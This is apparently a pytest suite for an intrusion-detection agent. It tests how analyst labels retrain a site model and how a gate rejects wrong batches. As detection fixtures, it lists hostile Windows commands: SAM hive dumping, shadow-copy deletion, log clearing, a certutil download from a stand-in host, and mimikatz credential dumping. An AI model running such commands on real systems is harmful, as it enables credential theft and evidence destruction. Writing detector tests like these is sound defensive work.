"""What a site's answers teach its model, and what the gate keeps out."""

import json

import numpy as np
import pytest
from hypothesis import given
from hypothesis import strategies as st
from msgspec.structs import replace

from agent.detection.explanation import reasons
from agent.detection.terms import word_keys
from agent.models import versions as model_versions
from agent.models.files import SHIPPED, load_model, save_model
from agent.store.settings import FALSE_ALARM_BUDGET
from agent.triage.labels import answers
from agent.triage.recording.reranking import next_questions
from tests.support.running import command, train
from tests.support.site import CHECKS, MISSED, ORDINARY, Site
from tests.support.stories import Story
from trainer.site.rows import read_base_memory
from trainer.site.threshold import Traffic, threshold_at

BLATANT = ["reg save HKLM\\SAM C:\\out\\sam.hiv", "vssadmin delete shadows /all /quiet", "wevtutil cl Security"]
CLEANUPS = [f"sdelete -nobanner {what}" for what in ("old.log", "export.csv -q", "report.tmp -r")]
DISMISSED_ATTACKS = [
    "certutil -urlcache -f http://a.example/a a",
    "cmstp /s a.inf",
    "net user x /add",
    "vaultcmd /listcreds",
    "nltest /domain_trusts",
]
UNRELATED = ["sorter a", "pager b", "differ c d", "walker e", "locator f"]


@pytest.fixture
def site(tmp_path):
    return Site(tmp_path / "state")


def fates(result):
    return [outcome.fate for outcome in result.labels]


def test_words_part_a_false_alarm_from_an_attack_with_the_same_indicators(site):
    later, attack = "psexec \\\\forum iisreset /status", "psexec \\\\files -d cmd"
    assert site.case(later).snapshot.facts == site.case(attack).snapshot.facts
    assert site.alerts(later, attack) == [True, True]
    site.label("benign", *CHECKS)
    site.label("malicious", "psexec \\\\mail -d powershell")
    result = site.learn()
    assert (result.decision, fates(result)) == ("promoted", ["learnt"] * 4)
    assert site.alerts(later, attack, *BLATANT, *ORDINARY) == [False] + [True] * 4 + [False] * len(ORDINARY)


def test_missed_attacks_that_no_indicator_names_are_learnt_and_explained_by_their_words(site):
    later = "exporter --collect passwords --upload elsewhere"
    assert site.case(later).evidence == []
    site.label("malicious", *MISSED)
    assert fates(site.learn(min_labels=3)) == ["learnt"] * 3
    case = site.case(later)
    assert (case.level, case.times_seen) == ("alert", 3)
    assert {"word:--collect", "word:--upload"} < {word for word, push in case.word_pushes if push > 0}
    assert "exporter" in reasons(case)[0]
    lopsided = replace(case, word_pushes=[("word:--upload", 0.3), ("word:passwords", 0.001)])
    assert reasons(lopsided)[0].endswith("(--upload)")
    assert not any(site.alerts(*ORDINARY, "unheard-of --tool"))
    assert site.case("git status").times_seen == 30


@pytest.fixture(scope="module")
def taught(tmp_path_factory):
    site = Site(tmp_path_factory.mktemp("state"))
    site.label("benign", *CHECKS, *CLEANUPS, *ORDINARY, "net user", "whoami /priv")
    site.label("malicious", *MISSED, "sdelete -accepteula -s C:\\Users", "sdelete -accepteula -s E:\\Archive")
    assert site.learn().decision == "promoted"
    return site


_BENIGN_WORDS = sorted({word for command in (*CHECKS, *CLEANUPS, *ORDINARY, "net user") for word in command.split()})


@given(
    st.sampled_from([*BLATANT, "certutil -urlcache -f http://a.example/a a", "sdelete -accepteula -s D:\\Shares"]),
    st.lists(st.sampled_from(_BENIGN_WORDS), min_size=1, max_size=80),
    st.sampled_from([1, 1, 1, 60]),
)
def test_padding_an_attack_with_the_sites_benign_words_hides_no_strong_sign(taught, attack, padding, times):
    words = attack.split()
    in_the_middle = " ".join([*words[:-1], *padding * times, words[-1], *padding * times])
    at_the_end = " ".join([*words, *padding * times])
    assert taught.alerts("sdelete -nobanner trace.log", attack, in_the_middle, at_the_end) == [False, True, True, True]


def test_nor_does_a_benign_programs_name(taught):
    assert taught.alerts("git sekurlsa::logonpasswords", "psexec sekurlsa::logonpasswords") == [True, True]


def test_one_doubtful_label_is_left_out_and_named_and_blocks_no_other(site, tmp_path):
    site.label("benign", *CHECKS)
    (slip,), (routine,) = site.label("benign", BLATANT[0]), site.label("malicious", "git status")
    site.label("malicious", *MISSED)
    told = train("finetune", "--state", tmp_path / "state", "--detector", "intrusion").stderr
    assert "promoted" in told
    assert f"{slip.labels[0].case_id[:8]} not learnt: it calls a blatant attack benign" in told
    assert f"{routine.labels[0].case_id[:8]} not learnt: the site has run this command 31 times" in told
    assert site.alerts(BLATANT[0], "git status", CHECKS[0], MISSED[0]) == [True, False, False, True]
    assert (
        "not learnt: it calls" in command("queue", "show", slip.labels[0].case_id, "--state", tmp_path / "state").stdout
    )


def test_a_blatant_act_can_be_excused_for_one_particular_parent_only(site):
    backup = "C:\\Program Files\\Backup\\agent.exe"
    site.label("benign", *(f"vssadmin delete shadows /for={drive}: /oldest" for drive in "DEF"), parent=backup)
    assert fates(site.learn()) == ["learnt"] * 3
    assert site.alerts("vssadmin delete shadows /for=G: /oldest", BLATANT[1], parent=backup) == [False, True]
    assert site.alerts("vssadmin delete shadows /for=G: /oldest") == [True]


@pytest.mark.parametrize(
    ("benign", "malicious", "why"),
    [
        ([*BLATANT, "nltest /domain_trusts"], [], "blatant attack"),
        (DISMISSED_ATTACKS, UNRELATED, "reversed"),
    ],
)
def test_a_wrong_batch_is_stopped_and_does_not_block_the_next(site, benign, malicious, why):
    before = site.model.manifest.version
    site.label("benign", *benign)
    site.label("malicious", *malicious)
    result = site.learn()
    assert (result.decision, site.model.manifest.version) == ("refused", before)
    assert why in result.reason
    assert site.learn().decision == "skipped"
    site.label("benign", *CHECKS)
    assert fates(site.learn())[-3:] == ["learnt"] * 3
    assert site.alerts(*benign, *malicious) == [True] * len(benign) + [False] * len(malicious)


def test_labels_that_were_held_back_are_judged_afresh_on_request(site):
    site.label("benign", *DISMISSED_ATTACKS)
    site.label("malicious", *UNRELATED)
    assert fates(site.learn()) == ["held_back"] * 10
    assert fates(site.learn(again=True)) == ["learnt"] * 10


def test_an_analyst_who_labels_only_the_models_errors_is_not_taken_for_a_wrong_batch(site):
    site.label("benign", *CHECKS, *CLEANUPS)
    site.label("malicious", *MISSED, *(command.replace("exporter", "sender") for command in MISSED))
    assert fates(site.learn()) == ["learnt"] * 12


def test_dismissed_ransomware_is_stopped_but_a_lookalike_is_learnt(site):
    site.feed(Story("a").encrypt(), Story("b").encrypt(by="rename"), Story("c").leave_notes())
    for finding in site.finding_ids:
        site.answer(finding, "benign")
    assert site.learn(slot="ransomware").decision == "refused"

    def scaffolding(host, project, image="C:\\Tools\\scaffold.exe"):
        story = Story(host)
        actor = story.start(image, f"new {project}")
        for number in range(9):
            story.act(actor, "file_create", story.path(f"{project} {number}", "README.md"))
        return story

    site.feed(*(scaffolding(project, project) for project in ("shop", "blog", "wiki")))
    for finding in site.finding_ids:
        site.answer(finding, "benign")
    site.feed(scaffolding("before", "forum"))
    assert site.learn(slot="ransomware").decision == "promoted"
    site.feed(scaffolding("after", "store"), scaffolding("other", "store", "C:\\Tools\\locker.exe"))
    assert site.hosts == ["before", "other"]


def test_an_undone_label_is_forgotten_however_few_are_new(site):
    site.label("benign", *CHECKS)
    site.learn()
    (answer,) = site.label("malicious", MISSED[0])
    site.learn()
    assert site.alerts(MISSED[0]) == [True]
    answers.undo(site.database, answer.id)
    result = site.learn(min_labels=3, if_due=True)
    assert (result.decision, "forgotten" in result.reason) == ("promoted", True)
    assert site.alerts(MISSED[0], CHECKS[0]) == [False, False]
    assert word_keys(["word:--collect"])[0] not in site.model.site.keys


def test_an_upgrade_brings_the_newer_shipped_model_with_the_labels_learnt_again(site, monkeypatch, tmp_path):
    site.label("malicious", *MISSED)
    site.learn()
    newer = load_model(SHIPPED / "intrusion")
    newer.policies[0][0][1][:] += 0.01
    save_model(newer, tmp_path / "newer")
    shipped = {slot: model_versions.shipped_model(slot) for slot in ("ransomware",)} | {"intrusion": newer}
    monkeypatch.setattr(model_versions, "_shipped_models", lambda: shipped)
    assert fates(site.learn(min_labels=3, if_due=True)) == ["learnt"] * 3
    assert site.model.manifest.base.version == newer.manifest.version
    assert np.allclose(site.model.policies[0][0][1], newer.policies[0][0][1])
    assert site.learn(min_labels=3).decision == "skipped"


def test_no_host_user_or_secret_enters_a_model(site):
    other = Story("fileserver")
    other.start("C:\\Tools\\app.exe").user = "CORP\\zofia"
    site.feed(other)
    site.label("malicious", "exporter --from fileserver --as zofia --password hunter2 --collect")
    site.learn()
    held = {*site.model.site.keys.tolist(), *site.model.site.familiar.keys.tolist()}
    named = word_keys(["word:fileserver", "word:zofia", "word:hunter2", "pair:--as zofia", "word:--collect"])
    assert [key in held for key in named] == [False] * 4 + [True]
    files = model_versions.folder_of(site.database, site.model.manifest.version).iterdir()
    assert not any(name in path.read_bytes() for path in files for name in (b"zofia", b"fileserver", b"exporter"))


def test_the_threshold_follows_the_stated_budget_but_loses_no_blatant_attack(tmp_path):
    site = Site(tmp_path, rounds=200)
    site.run(*[CHECKS[0], CLEANUPS[0], "net user guest /add"] * 10)
    thresholds = []
    for budget in (0.1, 1e-9):
        FALSE_ALARM_BUDGET.save(site.database, budget)
        assert site.learn(min_labels=3).decision == "promoted"
        thresholds.append(site.model.manifest.thresholds.alert)
        assert site.alerts(*BLATANT, *ORDINARY) == [True] * 3 + [False] * len(ORDINARY)
    assert thresholds[0] < model_versions.shipped_model("intrusion").manifest.thresholds.alert < thresholds[1]
    assert (
        json.loads(
            train(
                "finetune", "--state", tmp_path, "--detector", "intrusion", "--json", "--false-alarm-budget", 0
            ).stdout
        )["decision"]
        == "promoted"
    )
    assert site.model.site is None


@pytest.mark.parametrize(("new_share", "half_alike_alerts"), [(0, True), (1, False)], ids=["quiet site", "busy site"])
def test_answers_that_are_all_malicious_do_not_make_a_faint_likeness_alert(new_share, half_alike_alerts):
    base, nobody = load_model(SHIPPED / "intrusion"), np.zeros(80, bool)
    attack, half_alike, faintly_alike, unlike = threshold_at(base, np.array([2.5, 0.6, 0.3, -3.0]))
    scores = np.array([attack] * 30 + [half_alike, faintly_alike] + [unlike] * 48)
    traffic = Traffic(base, scores, np.ones(30, int), np.ones(80), nobody, nobody, 4)
    alerts = scores >= threshold_at(base, traffic.usual_shift(new_share))
    assert faintly_alike > base.manifest.thresholds.alert
    assert alerts.tolist() == [True] * 30 + [half_alike_alerts, False] + [False] * 48


def test_a_site_too_small_to_check_a_budget_on_keeps_its_margin():
    base, nobody = load_model(SHIPPED / "intrusion"), np.zeros(80, bool)
    scores = threshold_at(base, np.array([2.5] * 30 + [-3.0] * 50))
    small, large = (Traffic(base, scores, np.ones(30, int), np.full(80, runs), nobody, nobody, 4) for runs in (1, 99))
    assert large.usual_shift(0) < 0 < small.usual_shift(0)


def test_only_a_small_share_of_a_busy_site_is_asked_about(site):
    commands = [f"tool{letter}{other} --{letter} export" for letter in "abcdefghijklmnop" for other in "abcdefghij"]
    site.run(*commands)
    site.label("malicious", *(f"exporter{number} --collect export" for number in range(12)))
    site.learn()
    assert sum(site.case(command).why == "low_margin" for command in commands[::4]) <= 4


def test_a_raised_threshold_loses_no_strong_sign(site):
    site.run(*(f"tool{letter}{other} --{letter}" for letter in "abcdefghijklmnop" for other in "abcdefghijklmnop"))
    site.label("malicious", *(f"exporter --collect part{number} --upload drop" for number in range(30)))
    site.run("exporter --help", "exporter --collect nothing", "sender --upload drop")
    site.learn()
    assert site.model.manifest.thresholds.alert > 0.7
    assert all(site.alerts(*DISMISSED_ATTACKS, *CHECKS, *CLEANUPS, MISSED[0]))


@pytest.mark.parametrize("is_spoken_against", [False, True])
def test_a_raised_threshold_spares_the_alerts_that_the_answers_left_alone(site, is_spoken_against):
    site.label("malicious", *(f"exporter --collect part{number} --upload drop" for number in range(30)))
    site.learn()
    base, model = load_model(SHIPPED / "intrusion"), site.model
    rows = read_base_memory(base, SHIPPED / "intrusion").rehearsal.matrix
    rows = rows[base.term_reader.signs(rows).keys == 0]
    model.manifest.thresholds.alert = float(threshold_at(base, np.array(0.8)))
    weights = model.site
    weights.networks, weights.raising[:-1], weights.raising[-1] = [], 0, 0.8
    weights.lowering[:-1] = 0.001 * is_spoken_against
    before, after = base.alerts(rows), model.alerts(rows)
    assert not (after & ~before).any()
    # Where the policies disagree, a head start lifts their vote by less than the threshold has risen.
    assert (after.sum() > 0.95 * before.sum()) != is_spoken_against


@pytest.mark.parametrize("asks", ["reg query", "showkey --all"], ids=["a weak sign", "no sign"])
def test_answers_on_an_intruders_commands_do_not_blame_installed_software_for_the_same(site, asks):
    site.label("malicious", *(f"{asks} HKLM\\Software\\{key} /s" for key in ("Vault", "Mail", "Bank")))
    site.learn()
    later = f"{asks} HKLM\\Software\\Backup /s"
    assert site.alerts(later) + site.alerts(later, parent="C:\\Program Files\\Fleet\\agent.exe") == [True, False]


def test_the_queue_is_ranked_again_and_looks_back_under_a_new_model(site):
    desktop = "C:\\Windows\\explorer.exe"
    site.run(*(f"sc create {name} binPath= D:\\tools\\sync.exe" for name in ("Sync", "Mirror")), parent=desktop)
    site.run("schtasks /create /tn Sync /tr D:\\sync.exe", parent=desktop)
    site.run("uploader --collect minutes")
    assert {
        case.snapshot.who.arguments.split()[0] for case in next_questions(site.database) if case.why != "audit"
    } == {"create", "/create"}
    site.label("benign", *(f"sc create {name} binPath= D:\\tools\\sync.exe" for name in "ABC"), parent=desktop)
    site.label("malicious", *MISSED)
    site.learn()
    questions = next_questions(site.database)
    assert {case.model for case in questions} == {site.model.manifest.version}
    order = [case.snapshot.who.image.rpartition("\\")[2] for case in questions]
    assert (order[0], questions[0].why) == ("uploader.exe", "looked_back")
    assert order.index("schtasks.exe") < order.index("sc.exe")


def test_a_dismissed_service_excuses_its_like_and_no_other_service(site):
    def installs(command):
        story = Story(f"server-{len(command)}")
        story.act(story.running("C:\\Windows\\System32\\services.exe", 640), "service_install", "Job", command)
        return site.feed(story).hosts.count(story.host)

    installs("cmd /c C:\\ops\\inventory.bat 1")
    site.answer(site.finding_ids[0], "benign")
    assert site.learn().decision == "promoted"
    others = (
        "cmd /c C:\\ops\\inventory.bat 22",
        "cmd /c powershell -w hidden -File C:\\ProgramData\\a.ps1",
        "cmd /c b.bat",
    )
    assert list(map(installs, others)) == [0, 1, 1]
